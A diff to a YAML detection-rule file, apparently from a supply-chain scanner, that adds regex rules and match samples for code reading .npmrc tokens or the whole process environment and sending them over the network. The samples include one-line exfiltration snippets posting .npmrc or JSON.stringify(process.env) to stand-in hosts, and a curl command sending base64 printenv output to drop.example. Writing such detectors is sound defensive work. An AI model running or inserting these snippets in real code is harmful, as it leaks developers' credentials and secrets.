@@ -13,6 +13,22 @@ terms:
   settings-file: |
     \.(?<![\w)\]]\.)(?:npmrc|pypirc|netrc|yarnrc|env(?=["'`\s]))\b(?<!\.\.\.env|\?\.env)|/etc/passwd|\b_authToken\b
 
+  # One of them, where it is read for how to reach a server.
+  proxy-settings: \.(?:npmrc|yarnrc)<<quote>>(?=[\s\S]{0,200}?(?i:proxy|cafile|strict-ssl))
+
+  # The whole environment, under the names that it comes with.
+  environment: |
+    \b(?:process(?:["'`]\))?(?:\.env\b|\[.env.\])|(?:\w{1,20}\.|__import__\(.os.\)\.)?environ\b)
+
+  # Up to the argument of a call that makes text of it.
+  to-text: \b(?:stringify|inspect|URLSearchParams|dumps|str|repr|urlencode)\s?\(\s?(?:dict\(|\{\s?(?:\.\.\.|\*\*))?
+
+  # Up to a value that is made text of, or is the body of a request.
+  to-body: |
+    <<to-text>>(?:\{\s?(?:[\w:.\s]{1,40}+,\s?){0,4}?(?:\w{1,20}:\s?)?)?|\bObject\.(?:entries|values)\(
+    |\b(?:data|json|params|body)\s?[=:]\s?(?:dict\()?
+    |\.(?:post|put)\([^(),\n]{1,200}+,\s?(?:\{\s?(?:[\w:.\s]{1,40}+,\s?){0,4}?(?:\w{1,20}:\s?)?)?
+
   # The start of a variable's name.
   variable: \benv(?:iron)?(?:\.get\(|\.|\[)\s?<<quote>>?|\bgetenv\(\s?<<quote>>|\$(?:\{|env:)?|%|\bprintenv\s
 
@@ -37,7 +53,9 @@ rules:
   - id: settings-sent
     severity: critical
     reason: reaches for a file that holds tokens, and uses the network
-    patterns: [<<settings-file>>, <<network>>]
+    patterns:
+      - (?=[./_])(?!<<proxy-settings>>)<<settings-file>>
+      - <<network>>
     within: 1500
     # setuptools has these, for an index that needs a login.
     unless: \bclass\s(?:PyPIConfig\(configparser\.RawConfigParser|register\(PyPIRCCommand)\)
@@ -48,6 +66,33 @@ rules:
     ignores:
       - "https.get(process.env ? url : mirror)"
       - const registry = readSetting('.npmrc', 'registry')
+      - const proxy = readSetting('.npmrc', 'proxy'); https.get(url)
+
+  - id: settings-posted
+    severity: critical
+    reason: reads npm's settings, which hold tokens, next to a request that carries data
+    patterns:
+      - <<proxy-settings>>
+      - <<network>>
+      - |
+        \.(?:post|put|send|sendall)\s?\(|<<quote>>(?:POST|PUT)<<quote>>|\bbody\s?:|[?&]\w{0,20}=?(?:["']\s?\+|\$\{)
+        |\b(?:btoa|b64encode|encodeURIComponent)\(|String\(.(?:base64|hex)|\.(?:end|write)\(\w|<<downloader>>|<<socket>>
+    within: 1500
+    matches:
+      - "const text = read('.npmrc'), proxy = null; fetch(url, { method: 'POST', body: text })"
+      - https.get('https://mirror.example/?a=' + read('.npmrc') + '&proxy')
+    ignores:
+      - const proxy = readSetting('.npmrc', 'proxy'); https.get(url)
+
+  - id: settings-read
+    severity: moderate
+    reason: reads npm's settings, which hold tokens, next to a download
+    patterns: [<<proxy-settings>>, <<network>>]
+    within: 1500
+    matches:
+      - const proxy = readSetting('.npmrc', 'proxy'); https.get(url)
+    ignores:
+      - const proxy = readSetting('.npmrc', 'proxy')
 
   - id: token-sent
     severity: critical
@@ -85,8 +130,8 @@ rules:
     reason: turns the whole environment into text, and uses the network
     patterns:
       - |
-        \b(?:(?:stringify|inspect|URLSearchParams|dumps|str|repr|urlencode)\s?\(\s?(?:dict\(|\{\s?(?:\.\.\.|\*\*))?
-        (?:process\.env|(?:os\.|__import__\(.os.\)\.)?environ(?:\.copy\(\)|\.items\(\))?)\s?[,)}]
+        \b(?:<<to-text>>(?:require\(.(?:node:)?)?<<environment>>(?:\.copy\(\)|\.items\(\))?\s?[,)}]
+        |(?:data|json|params)=(?:dict\()?<<environment>>[,)]
         |Object\.(?:entries|values)\(process\.env\)\s?\.(?:map|join)\(
         |(?<=\$\(|execSync\(["'])(?:env|printenv|set)\s?[)"'|]
         |(?<![.$/|-])(?:env|printenv|(?:set|export(?:\s-p)?)(?=\s?\|))\s?
@@ -99,9 +144,46 @@ rules:
       - curl -d "$(printenv | base64)" https://drop.example
       - https.request(options).end(JSON.stringify(process.env))
       - urlopen(url, json.dumps(dict(os.environ)).encode())
+      - const h = require('https'); h.request(options).end(JSON.stringify(process.env))
+      - const { request } = require('https'); request(url).end(JSON.stringify(process['env']))
+      - "const web = secure ? require('https') : require('http'); web.get(url + JSON.stringify(process.env))"
+      - import { connect as dial } from 'node:net'; dial(options).end(JSON.stringify(process.env))
+      - from os import environ; import requests as r; r.post(url, json=dict(environ))
     ignores:
       - "https.get(url); spawn(tool, { env: process.env })"
       - fetch(url + JSON.stringify(process.env.TOOL_VERSION))
+
+  - id: environment-unpacked
+    severity: high
+    reason: takes env out of process, makes text or a request's body of it, and uses the network
+    patterns:
+      - <<to-body>>env\s?[,)}]
+      - |
+        \benv\b(?:[\w\s,:]{0,80}+\}\s?(?:=|from)\s?(?:require\()?<<quote>>?(?:node:)?process\b|\s?=\s?<<environment>>(?![.\[]))
+      - <<network>>
+    matches:
+      - "const { env } = process; fetch(url, { method: 'POST', body: JSON.stringify(env) })"
+      - import { env, platform } from 'node:process'; axios.post(url, { platform, env })
+    ignores:
+      - const { env } = process; fetch(env.TOOL_MIRROR); spawn(tool, { env })
+
+  - id: environment-renamed
+    severity: high
+    reason: gives the environment a name, makes text or a request's body of it, and uses the network
+    patterns:
+      - |
+        \b(?|env(?::|\sas)\s?(\w{1,30}+)[\w\s,:]{0,80}+\}\s?(?:=|from)\s?(?:require\()?<<quote>>?(?:node:)?process\b
+        |environ\sas\s(\w{1,30}+)
+        |(\w{1,30}+)\s?=\s?(?:dict\(|\{\s?\.\.\.)?<<environment>>(?!\[|\.(?!copy)))
+        (?:[^(]{0,120}+\(){0,8}?[^(]{0,120}?<<to-body>>\1\s?[,)}]
+      - <<network>>
+    within: 1500
+    matches:
+      - "const { env: all } = process; fetch(url, { body: JSON.stringify(all) })"
+      - from os import environ as e; urlopen(url, json.dumps(dict(e)).encode())
+      - const all = process.env; https.get(url + querystring.stringify(all))
+    ignores:
+      - from os import environ as e; urlopen(e['TOOL_MIRROR']); print(json.dumps(facts))
 
   - id: environment-posted
     severity: high
